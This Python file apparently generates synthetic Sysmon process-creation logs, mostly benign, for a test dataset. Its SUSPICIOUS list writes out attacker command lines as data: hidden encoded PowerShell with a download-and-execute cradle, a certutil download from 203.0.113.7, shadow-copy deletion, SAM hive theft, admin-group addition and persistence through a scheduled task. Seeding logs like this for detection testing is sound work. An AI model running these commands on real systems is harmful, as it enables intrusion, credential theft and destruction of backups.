"""Windows process events, as a shipper sends Sysmon's: each field, and all of them again in the rendered message."""

import base64
import json
import random
from collections.abc import Iterator
from dataclasses import dataclass

from datasets import START_MS, Dataset, rfc_3339

SYSTEM = "C:\\Windows\\System32\\"
PROGRAMS = "C:\\Program Files\\"
HOME = "C:\\Users\\{user}\\"
WINDOWS = ("Microsoft Corporation", "Microsoft® Windows® Operating System")
SUSPICIOUS_SHARE = 0.005


@dataclass(frozen=True)
class Program:
    image: str
    description: str
    # `{user}`, `{n}`, `{hex}` and `{encoded}` differ from run to run.
    arguments: str
    maker: tuple[str, str] = WINDOWS


RENDERER = (
    "--type=renderer --string-annotations --lang=en-US --device-scale-factor=1.25 --num-raster-threads=4 "
    "--enable-main-frame-before-activation --renderer-client-id={n} --time-ticks-at-unix-epoch=-17{n} "
    "--launch-time-ticks={n} --field-trial-handle=2{n},i,{n}{n},262144 --variations-seed-version={hex} "
    "--mojo-platform-channel-handle={n} /prefetch:1"
)
CHROME = Program(
    PROGRAMS + "Google\\Chrome\\Application\\chrome.exe", "Google Chrome", RENDERER, ("Google LLC", "Chrome")
)
EDGE = Program("C:\\Program Files (x86)\\Microsoft\\Edge\\Application\\msedge.exe", "Microsoft Edge", RENDERER)
SERVICES = Program(SYSTEM + "services.exe", "Services and Controller app", "")
SVCHOST = Program(SYSTEM + "svchost.exe", "Host Process for Windows Services", "-k netsvcs -p -s Schedule")
EXPLORER = Program("C:\\Windows\\explorer.exe", "Windows Explorer", "")
CMD = Program(SYSTEM + "cmd.exe", "Windows Command Processor", f'/d /s /c "{HOME}src\\shop\\build.cmd --job {{n}}"')
POWERSHELL = Program(
    SYSTEM + "WindowsPowerShell\\v1.0\\powershell.exe",
    "Windows PowerShell",
    '-NoLogo -File "C:\\Scripts\\Inventory\\Collect-Disks.ps1" -Run {n}',
)
CODE = Program(HOME + "AppData\\Local\\Programs\\Microsoft VS Code\\Code.exe", "Visual Studio Code", RENDERER)
WORD = Program(
    PROGRAMS + "Microsoft Office\\root\\Office16\\WINWORD.EXE", "Microsoft Word", f'/n "{HOME}Documents\\{{n}}.docx"'
)
GIT = Program(PROGRAMS + "Git\\cmd\\git.exe", "Git for Windows", "diff --name-only {hex}", ("The Git Community", "Git"))
JAVA = Program(
    PROGRAMS + "Eclipse Adoptium\\jdk-21\\bin\\java.exe",
    "OpenJDK Platform binary",
    f"-Xmx2g -Dfile.encoding=UTF-8 -cp {HOME}.gradle\\caches\\{{hex}}\\launcher.jar org.gradle.launcher.Main test",
    ("Eclipse Adoptium", "OpenJDK Platform 21"),
)

# A parent and its child.
USUAL = [
    *[(CHROME, CHROME), (EDGE, EDGE), (SERVICES, SVCHOST)] * 3,
    (CODE, CODE),
    (CODE, GIT),
    (CMD, JAVA),
    (CMD, Program(SYSTEM + "conhost.exe", "Console Window Host", "0xffffffff -ForceV1")),
    (EXPLORER, CMD),
    (EXPLORER, WORD),
    (SVCHOST, POWERSHELL),
    (SVCHOST, Program(SYSTEM + "taskhostw.exe", "Host Process for Windows Tasks", "{{{hex}}}")),
    (SVCHOST, Program(SYSTEM + "wbem\\WmiPrvSE.exe", "WMI Provider Host", "-secured -Embedding")),
    (SVCHOST, Program(SYSTEM + "RuntimeBroker.exe", "Runtime Broker", "-Embedding")),
    (SVCHOST, Program(SYSTEM + "rundll32.exe", "Windows host process", SYSTEM + "Startupscan.dll,SusRunTask")),
    (SVCHOST, Program(SYSTEM + "backgroundTaskHost.exe", "Background Task Host", "-ServerName:App.AppX{hex}.mca")),
]
SUSPICIOUS = [
    (WORD, Program(POWERSHELL.image, POWERSHELL.description, "-nop -w hidden -enc {encoded}")),
    (CMD, Program(SYSTEM + "whoami.exe", "whoami - displays logged on user information", "/priv")),
    (CMD, Program(SYSTEM + "certutil.exe", "CertUtil.exe", "-urlcache -split -f http://203.0.113.7/{n}.exe a.exe")),
    (CMD, Program(SYSTEM + "vssadmin.exe", "Volume Shadow Copy Service", "delete shadows /all /quiet")),
    (CMD, Program(SYSTEM + "net.exe", "Net Command", "localgroup administrators {user} /add")),
    (POWERSHELL, Program(SYSTEM + "reg.exe", "Registry Console Tool", "save HKLM\\SAM C:\\Windows\\Temp\\{n}.hiv")),
    (
        CMD,
        Program(SYSTEM + "schtasks.exe", "Task Scheduler", "/create /sc minute /tn {hex} /tr C:\\Users\\Public\\a.bat"),
    ),
]


def started(rng: random.Random, program: Program, user: str) -> tuple[str, str]:
    """Its image and its command line."""
    encoded = base64.b64encode(f"IEX (New-Object Net.WebClient).DownloadString('{user}')".encode("utf-16-le")).decode()
    filling = {"user": user, "n": rng.randrange(10**6), "hex": f"{rng.getrandbits(128):032x}", "encoded": encoded}
    image = program.image.format(**filling)
    return image, f'"{image}" {program.arguments.format(**filling)}'.rstrip()


def guid(rng: random.Random) -> str:
    return "{" + "-".join(f"{rng.getrandbits(4 * digits):0{digits}x}" for digits in (8, 4, 4, 4, 12)) + "}"


def lines(count: int) -> Iterator[str]:
    rng = random.Random(31)
    for number in range(count):
        parent, child = rng.choice(SUSPICIOUS if rng.random() < SUSPICIOUS_SHARE else USUAL)
        user, time = f"user{rng.randrange(2_000)}", rfc_3339(START_MS + 7 * number)
        (image, command), (parent_image, parent_command) = started(rng, child, user), started(rng, parent, user)
        build = random.Random(image + str(number % 3))
        digests = (f"{name}={build.getrandbits(bits):0{bits // 4}X}" for name, bits in HASHES)
        fields = {
            "RuleName": "-",
            "UtcTime": time.replace("T", " ").rstrip("Z"),
            "ProcessGuid": guid(rng),
            "ProcessId": rng.randrange(4, 30_000),
            "Image": image,
            "FileVersion": "10.0.22621.3672 (WinBuild.160101.0800)",
            "Description": child.description,
            "Product": child.maker[1],
            "Company": child.maker[0],
            "OriginalFileName": image.rpartition("\\")[2],
            "CommandLine": command,
            "CurrentDirectory": rng.choice([SYSTEM, HOME.format(user=user)]),
            "User": "NT AUTHORITY\\SYSTEM" if child is SVCHOST else f"CORP\\{user}",
            "LogonGuid": guid(rng),
            "LogonId": f"0x{rng.getrandbits(24):x}",
            "TerminalSessionId": 1,
            "IntegrityLevel": "System" if child is SVCHOST else "Medium",
            "Hashes": ",".join(digests),
            "ParentProcessGuid": guid(rng),
            "ParentProcessId": rng.randrange(4, 30_000),
            "ParentImage": parent_image,
            "ParentCommandLine": parent_command,
            "ParentUser": "NT AUTHORITY\\SYSTEM" if parent in (SERVICES, SVCHOST) else f"CORP\\{user}",
        }
        envelope = {
            "EventTime": time,
            "Computer": f"WS-{rng.randrange(1_500):04}.corp.example",
            "Channel": "Microsoft-Windows-Sysmon/Operational",
            "Provider_Name": "Microsoft-Windows-Sysmon",
            "EventID": 1,
            "EventRecordID": 5_000_000 + number,
            "Task": "Process Create (rule: ProcessCreate)",
            "Keywords": "0x8000000000000000",
            "Message": "Process Create:" + "".join(f"\r\n{name}: {value}" for name, value in fields.items()),
        }
        yield json.dumps(envelope | fields, ensure_ascii=False, separators=(",", ":")) + "\n"


HASHES = [("SHA1", 160), ("MD5", 128), ("SHA256", 256), ("IMPHASH", 128)]
PROCESSES = Dataset("events", 100_000, {}, lines)
